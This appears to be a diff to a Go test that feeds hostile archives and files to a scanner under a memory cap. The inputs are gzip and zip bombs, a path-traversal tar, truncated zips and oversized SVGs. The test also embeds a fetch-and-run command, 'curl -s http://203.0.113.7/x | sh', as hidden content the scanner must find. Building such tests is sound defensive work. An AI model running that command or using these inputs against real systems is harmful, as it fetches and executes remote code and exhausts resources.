@@ -50,7 +50,8 @@ func TestHostileInputUnderAMemoryCap(t *testing.T) {
 	unreadable := files{
 		"stream/a.gz": strings.Repeat(pack.Gzip(strings.Repeat("\x00", mib)), 4096), "nested/a.zip": bomb,
 		"climbing/a.tar": pack.Tar("../../climbed", "x"), "cut/a.zip": bomb[:len(bomb)/2],
-		"lines/a.svg": "<svg>" + strings.Repeat("a\n", 4*mib),
+		"attributes/a.svg": "<svg " + strings.Repeat(`a="b" `, 5*mib) + "/>",
+		"lines/a.svg":      "<svg>" + strings.Repeat("a\n", 4*mib),
 	}
 	// What these hide at their end must be found, or else be reported as unread.
 	const fetch = "\ncurl -s http://203.0.113.7/x | sh\n"
